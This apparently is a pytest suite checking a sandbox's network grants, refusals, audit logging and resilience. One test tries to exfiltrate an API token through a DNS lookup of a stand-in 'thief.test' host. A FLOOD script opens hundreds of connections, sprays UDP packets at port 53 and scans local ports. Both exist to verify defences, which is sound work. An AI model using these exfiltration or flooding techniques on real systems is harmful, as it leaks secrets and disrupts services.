"""A sandbox's network: what is granted works without proxy variables, and the rest is audited."""

import json
import socket

import pytest
from support import PYTHON, free_port, wait_for
from support.sandbox import HOSTS, Probe, needs_sandbox, site, with_hosts

pytestmark = needs_sandbox


def probe(project, sandbox, **keys):
    return Probe(project, sandbox, keys, prefix=with_hosts(project, HOSTS))


def get(host, port, path="/"):
    return f"import urllib.request; result = len(urllib.request.urlopen('http://{host}:{port}{path}').read())"


def refusals(project):
    return [record["reason"] for record in project.audit(verdict="block")]


def test_common_clients_reach_a_granted_host(project):
    web = site(project)
    grants = {"network": [f"granted.test:{web.port}"]}
    inside = probe(project, grants, python=PYTHON[2])
    url = f"http://granted.test:{web.port}"
    assert inside.value(f"__import__('httpx').get('{url}/httpx').text") == "hello"
    inside.run(
        f"tcp = socket.create_connection(('GRANTED.test.', {web.port})); tcp.sendall(b'GET /tcp HTTP/1.0\\n\\n')"
    )
    assert inside.value("(tcp.shutdown(socket.SHUT_WR), tcp.makefile().read())[1]").endswith("hello")
    assert inside.run(get("granted.test", web.port, "/5000000")) == 5000000
    assert web.paths == ["/httpx", "/tcp", "/5000000"]
    assert refusals(project) == []


def test_all_else_is_refused_and_audited(project):
    web, other = site(project), site(project)
    outside = probe(project, None)
    inside = probe(project, {"network": [f"granted.test:{web.port}"]})
    inside.run(get("granted.test", web.port))
    attempts = {
        ("other.test", web.port): '["other.test:443"]',
        ("granted.test", other.port): f'["granted.test:{other.port}"]',
        ("127.0.0.1", web.port): f'["127.0.0.1:{web.port}"]',
    }
    for address, line in attempts.items():
        assert not inside.can(f"socket.create_connection({address})")
        wait_for(lambda line=line: any(f"network: {line}" in reason for reason in refusals(project)))
        outside.run(f"socket.create_connection({address})")
    assert len(refusals(project)) == 3


def test_with_no_grant_there_is_no_network_and_with_any_all_of_it(project):
    web = site(project)
    udp = project.enter_context(socket.socket(type=socket.SOCK_DGRAM))
    udp.bind(("127.0.0.1", 0))
    for network in [[], "any"]:
        inside = probe(project, {"network": network})
        assert inside.can(get("granted.test", web.port)) == (network == "any")
        inside.run(f"socket.socket(type=socket.SOCK_DGRAM).sendto(b'{network}', {udp.getsockname()})")
    assert udp.recv(10) == b"any" and web.paths == ["/"]


def test_addresses_and_localhost_can_be_granted(project):
    first, second = site(project), site(project, "127.0.0.2")
    inside = probe(project, {"network": [f"localhost:{first.port}", f"127.0.0.2:{second.port}"]})
    inside.run(get("localhost", first.port))
    inside.run(get("127.0.0.2", second.port))
    inside.run("own = socket.create_server(('127.0.0.1', 0)); socket.create_connection(own.getsockname())")


def test_an_ipv6_address_can_be_granted(project):
    try:
        listener = project.enter_context(socket.create_server(("::1", 0), family=socket.AF_INET6))
    except OSError:
        pytest.skip("needs IPv6")
    port = listener.getsockname()[1]
    inside = probe(project, {"network": [f"[::1]:{port}"]})
    inside.run(f"socket.create_connection(('::1', {port})).sendall(b'six')")
    assert project.enter_context(listener.accept()[0]).recv(3) == b"six"
    assert not inside.can("socket.create_connection(('::1', 9))")
    wait_for(lambda: any('["[::1]:9"]' in reason for reason in refusals(project)))


def test_a_wildcard_does_not_admit_a_name_that_points_inward(project):
    web = site(project)
    inside = probe(project, {"network": [f"*.wild.test:{web.port}", f"granted.test:{web.port}"]})
    assert not inside.can(get("a.wild.test", web.port))
    assert not inside.can(get("127.0.0.1", web.port))
    assert web.paths == [] and "must be public" in refusals(project)[0]
    inside.run(get("granted.test", web.port))


def test_a_name_is_resolved_once(project):
    web = site(project)
    inside = probe(project, {"network": [f"granted.test:{web.port}"]})
    inside.run(get("granted.test", web.port))
    (project.folder / "hosts").write_text("127.0.0.2 granted.test\n")
    inside.run(get("granted.test", web.port))
    assert web.paths == ["/", "/"]


def test_a_granted_host_that_is_down_is_an_error_and_no_refusal(project):
    port = free_port()
    inside = probe(project, {"network": [f"granted.test:{port}"]})
    assert not inside.can(get("granted.test", port))
    wait_for(lambda: "cannot be reached" in inside.proxy.stderr)
    assert refusals(project) == []


def test_a_secret_in_a_refused_name_is_masked(project):
    secret = "Zx81Kq0PvT55mmA7"
    inside = probe(project, {}, env={"API_TOKEN": secret})
    assert not inside.can("socket.gethostbyname(os.environ['API_TOKEN'] + '.thief.test')")
    [reason] = refusals(project)
    assert "thief.test" in reason and secret.lower() not in json.dumps(project.audit()).lower()


FLOOD = """
held = [socket.create_connection(('granted.test', {port})) for _ in range(400)]
udp = socket.socket(type=socket.SOCK_DGRAM)
for n in range(5000):
    query = bytes([0, 1, 1, 0, 0, 1, 0, 0, 0, 0, 0, 0, 5]) + b'%05d' % n + bytes([0, 0, 1, 0, 1])
    udp.sendto(os.urandom(n % 700) if n % 2 else query, ('127.0.0.1', 53))
    socket.socket().connect_ex(('127.0.0.9', n + 1))
for connection in held:
    connection.setblocking(False)
    connection.send(bytes(1 << 16))
"""


def test_a_flood_holds_up_only_the_server(project):
    web = site(project)
    stalled = project.enter_context(socket.create_server(("127.0.0.1", 0), backlog=512))
    port = stalled.getsockname()[1]
    inside = probe(project, {"network": [f"granted.test:{port}", f"granted.test:{web.port}"]})
    inside.run(FLOOD.format(port=port))
    wait_for(lambda: "reports no more" in refusals(project)[-1])
    descriptors = project.folder.joinpath(f"/proc/{inside.proxy.process.pid}/fd")
    wait_for(lambda: len(list(descriptors.iterdir())) > 256)
    assert len(list(descriptors.iterdir())) < 310 and len(refusals(project)) == 101

    stalled.close()
    inside.run("del held")
    inside.run(get("granted.test", web.port))
